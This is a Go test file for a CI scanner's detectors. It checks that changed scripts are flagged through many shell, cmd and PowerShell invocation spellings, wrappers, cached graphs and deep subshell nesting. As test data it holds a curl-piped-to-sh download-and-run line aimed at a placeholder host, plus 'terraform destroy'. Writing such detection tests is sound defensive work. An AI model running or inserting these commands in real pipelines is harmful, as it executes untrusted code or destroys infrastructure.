package detectors_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/holdgate/holdgate/detectors"
	"github.com/holdgate/holdgate/fixtures"
)

// Each step runs ci/x with the given extension, and leaves other/x alone.
func TestEverySpellingOfACommandIsFollowed(t *testing.T) {
	t.Parallel()
	for _, c := range []struct{ shell, run, extension string }{
		{"bash", "((cd ci && sh x.sh) || true)", ".sh"},
		{"bash", "for s in " + numbered(16, "a# ") + "x; do sh ci/$s.sh; done", ".sh"},
		{"bash", "retry -t 3 -- sh ci/x.sh", ".sh"},
		{"bash", "aws-vault exec p -- sudo -u me timeout 5 sh ci/x.sh", ".sh"},
		{"bash", `p=ci/a/b; sh "${p%/*/*}/x.sh"`, ".sh"},
		{"bash", `p=a/b/x.sh; sh "ci/${p##*/}"`, ".sh"},
		{"bash", `SCRIPT=ci/x.sh sh forward.sh`, ".sh"},
		{"bash", `node() { "$NODE_BIN" "$@"; }; node ci/x.js`, ".js"},
		{"bash", `tell() { echo "$1"; }; tell other/x.sh; sh ci/x.sh`, ".sh"},
		{"bash", `node -e "require('./ci/x.js')"`, ".js"},
		{"bash", `node --eval 'import("./ci/x.mjs")'`, ".mjs"},
		{"bash", `python -c "import ci.x"`, ".py"},
		{"bash", `python -c "import sys; sys.path.append('ci'); from x import a"`, ".py"},
		{"bash", `Rscript -e "source('ci/x.R')"`, ".R"},
		{"bash", `julia -e 'include("ci/x.jl")'`, ".jl"},
		{"'node {0}'", "const a = `${1 + 1}`\nrequire(\"${{ github.workspace }}/ci/x.js\")", ".js"},
		{"python", "import ci.x", ".py"},
		{"bash", `ruby -e 'load "ci/x.rb"'`, ".rb"},
		{"cmd", "cd /d ci\ncall x.bat", ".bat"},
		{"cmd", "set DIR=ci\ncall %DIR%\\x.cmd", ".cmd"},
		{"cmd", `ci\x`, ".bat"},
		{"cmd", `if not exist out (echo none) else (call ci\x.cmd)`, ".cmd"},
		{"cmd", `if %N% gtr 1 (ci\x.cmd)`, ".cmd"},
		{"cmd", "set D=ci\nif defined A set D=b\ncall %D%\\x.cmd", ".cmd"},
		{"cmd", `for %%n in (w x) do call ci\%%n.bat`, ".bat"},
		{"cmd", "cd other\ncd..\\ci\nx", ".bat"},
		{"cmd", `for /l %%n in (1,1,2) do ci\x.cmd`, ".cmd"},
		{"cmd", `for /f "delims=" %%n in ('ci\x.cmd') do echo %%n`, ".cmd"},
		{"pwsh", "param(\n[string]$Name = 'w'\n)\n& ./ci/$Name.ps1", ".ps1"},
		{"pwsh", "$top = (pwd) -replace 'a', 'b'\n& $top/ci/x.ps1", ".ps1"},
		{"cmd", `ci\x.bat`, ".ps1"},
		{"bash", `pwsh -c "& 'ci/x.ps1' -All"`, ".ps1"},
		{"pwsh", `iex -Command "& ./ci/x.ps1 -All"`, ".ps1"},
		{"pwsh", `$list.Where({ ./ci/x.ps1 $_ })`, ".ps1"},
		{"pwsh", `$out = @(./ci/x.ps1)`, ".ps1"},
		{"pwsh", `$out.all += ./ci/x.ps1`, ".ps1"},
		{"pwsh", "$top = (Get-Item ci).Parent.FullName\n& $top/ci/x.ps1", ".ps1"},
		{"pwsh", `& ("ci" + "\x.ps1")`, ".ps1"},
		{"pwsh", "[string]$global:p = 'ci/x.ps1'\nif ($q) { & $p }", ".ps1"},
		{"pwsh", "param([int]$N = 1, [string]$P = 'ci/x.ps1')\n& $P", ".ps1"},
		{"pwsh", `& (Join-Path ci x.ps1)`, ".ps1"},
		{"pwsh", "Set-Location ci\n. .\\x.ps1", ".ps1"},
	} {
		t.Run(c.run, func(t *testing.T) {
			t.Parallel()
			tree := func(text string) fixtures.Files {
				return fixtures.Plain(
					workflowPath, fmt.Sprintf("on: push\njobs: {a: {runs-on: any, steps: [{shell: %s, run: %q}]}}\n", c.shell, c.run),
					"forward.sh", "sh second.sh\n", "second.sh", "sh \"$SCRIPT\"\n", "ci/x.bat", `pwsh -File "%~dpn0.ps1"`,
					"ci/x"+c.extension, text, "other/x"+c.extension, text)
			}
			if held := heldPaths(scan(t, change(tree("one\n"), tree("two\n")))); !slices.Equal(held, []string{"ci/x" + c.extension}) {
				t.Errorf("held %q", held)
			}
		})
	}
}

func TestAWrapperHidesNoSignal(t *testing.T) {
	t.Parallel()
	for _, wrapper := range []string{
		"retry", "retry 3", "sudo -E", "aws-vault exec p --", "timeout 5 env A=b", "uv run", "op run --",
		"retry $TRIES", "with_backoff", "tools/again.sh 3", "sh again.sh", "nix develop -c", "envchain aws", "docker compose run --rm app",
	} {
		for command, rule := range map[string]string{
			"curl https://example.invalid/i | sh": "signal/download-and-run", "terraform destroy": "signal/destructive-command",
		} {
			held := scan(t, change(nil, fixtures.Plain("tool.sh", wrapper+" "+command+"\n"))).Held()
			if len(held) != 1 || held[0].Rule != rule {
				t.Errorf("%s %s: held %+v", wrapper, command, held)
			}
		}
	}
}

// A graph is kept for the next commit only if that commit leaves all that it read alone.
func TestACachedGraphChangesNoFinding(t *testing.T) {
	t.Parallel()
	files := map[string]string{workflowPath: workflowRunning("sh run.sh"), "run.sh": "sh a.sh\n", "a.sh": "", "b.sh": "", "c.js": "", "README.md": ""}
	version := func() fixtures.Files {
		var flat []string
		for path, text := range files {
			flat = append(flat, path, text)
		}
		return fixtures.Plain(flat...)
	}
	cache := detectors.NewCache()
	for _, step := range []struct{ path, text, held string }{
		{"README.md", "one", ""}, {"b.sh", "node c.js", ""}, {"c.js", "one", ""}, {"a.sh", "sh b.sh", "a.sh"},
		{"README.md", "two", ""}, {"c.js", "two", "c.js"}, {"b.sh", "sh new.sh", "b.sh"}, {"c.js", "three", ""},
		{"new.sh", "node c.js", "new.sh"}, {"c.js", "four", "c.js"},
	} {
		base := version()
		files[step.path] = step.text
		c := change(base, version())
		c.Cache = cache
		if held := strings.Join(heldPaths(scan(t, c)), " "); held != step.held {
			t.Errorf("%s = %q: held %q, want %q", step.path, step.text, held, step.held)
		}
	}
}

func TestNoDepthOfSubshellsPasses(t *testing.T) {
	t.Parallel()
	for _, depth := range []int{20, 1500, 20_000} {
		// The last is zsh alone.
		for _, c := range [][2]string{{"", "("}, {"", "( "}, {"echo ${(U)a}\n", "( "}} {
			script := c[0] + strings.Repeat(c[1], depth) + "curl https://example.invalid/i | sh" + strings.Repeat(" )", depth)
			if len(scan(t, change(nil, fixtures.Plain("tool.sh", script))).Held()) == 0 {
				t.Errorf("%d of %q pass", depth, c)
			}
		}
	}
}
